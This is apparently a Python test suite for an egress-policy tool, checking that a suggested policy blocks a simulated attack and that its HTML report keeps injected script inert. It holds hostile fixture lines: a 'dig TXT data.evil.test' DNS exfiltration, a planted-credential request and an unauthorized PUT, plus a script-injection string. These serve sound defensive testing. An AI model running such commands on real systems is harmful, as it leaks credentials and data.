"""A real job is observed and given a policy, and the report's page is opened in Chromium."""

import html
import json
import re

import servers
from servers import INSTALLED
from world import logs
from world.git import GitServer
from world.registries import Mirror

# A page around the report, which uses it as a person would and writes down what it sees.
DRIVER = """<iframe src="report.html" width="380" height="800"></iframe><pre></pre><script>
onload = () => {
  const page = frames[0].document, filter = page.querySelector("input");
  for (const part of page.querySelectorAll("details")) part.open = true;
  const table = [...page.querySelectorAll("table")].find((one) => one.tHead.textContent.startsWith("Destination"));
  const bytes = () => [...table.tBodies[0].rows].filter((row) => !row.hidden).map((row) => +row.cells[3].dataset.value);
  const seen = {title: page.title, text: page.body.innerText, first: bytes()};
  table.querySelectorAll("button")[3].click();
  seen.sorted = bytes();
  filter.value = "MIRROR";
  filter.dispatchEvent(new Event("input"));
  Object.assign(seen, {filtered: bytes(), active: page.querySelectorAll("script, img, a, iframe").length,
    overflow: page.documentElement.scrollWidth - frames[0].innerWidth, drawn: page.querySelectorAll("svg").length,
    fetched: frames[0].performance.getEntriesByType("resource").length});
  document.querySelector("pre").textContent = JSON.stringify(seen);
};</script>"""


def test_a_real_job_passes_under_the_policy_that_is_suggested(world):
    world.env["PATH"] = f"{INSTALLED}/bin:{world.env['PATH']}"
    world.env["ANTHROPIC_API_KEY"] = "sk-ant-api03-made-up"
    model, mirror = world.origin("api.anthropic.com"), Mirror(world, "registry.npmjs.org", "/")
    mirror.npm("@acme/base", "1.0.0")
    mirror.npm("top", "1.0.0", {"@acme/base": "^1"})
    GitServer(world, "github.com", "acme/app")
    ask = "curl -fsS -d {} https://api.anthropic.com/v1/messages -H X-Api-Key:"
    job = f"""set -e; cd $(mktemp -d -p .); git clone -q https://github.com/acme/app; cd app; echo {{}} > package.json
        npm install --cache ../cache top; test -d node_modules/@acme/base; {ask}$ANTHROPIC_API_KEY"""
    first = world.run(None, job, "--observe", "--credential", "anthropic")
    assert first.status == 0, first.stderr
    assert "No findings" in world.outgate("audit", "report", first.log.path).stdout
    policy = world.outgate("audit", "suggest", first.log.path).stdout
    assert re.findall(r"^  - \{?(\w+)", policy, re.MULTILINE) == ["service", "git", "packages"], policy
    second = world.run(policy, job)
    assert second.status == 0 and second.log.reasons == [], second.stderr

    model.requests.clear(), mirror.origin.requests.clear(), world.resolver.questions.clear()
    attack = world.run(policy, f"{ask}sk-planted; dig TXT data.evil.test; curl -X PUT {mirror.url}note")
    assert attack.log.reasons == ["foreign_credential", "host_not_allowed", "request_not_allowed"]
    assert model.requests == mirror.origin.requests == world.resolver.questions == []


def test_the_page_sorts_filters_fits_and_keeps_hostile_text_inert(world):
    page = world.outgate("audit", "report", "--format", "html", world.write("log", logs.hostile())).stdout
    pages = {"/": DRIVER, "/report.html": page}
    site = world.origin(
        "pages.test",
        "trap.test",
        handler=lambda r: r.reply(pages.get(r.target, "").encode(), fields="Content-Type: text/html"),
    )
    run = world.run("allow: [pages.test, trap.test]", f"{servers.CHROMIUM} https://pages.test/")
    seen = json.loads(html.unescape(re.search("<pre>(.+?)</pre>", run.stdout)[1]))
    assert seen["title"] == "Outgate report" and '<script>document.title="owned"</script>' in seen["text"]
    assert (seen["active"], seen["fetched"]) == (1, 0) and set(site.targets) <= {*pages, "/favicon.ico"}
    assert seen["sorted"] == sorted(seen["first"]) != seen["first"] and seen["filtered"] == [80]
    assert seen["overflow"] <= 0 and seen["drawn"] > 0
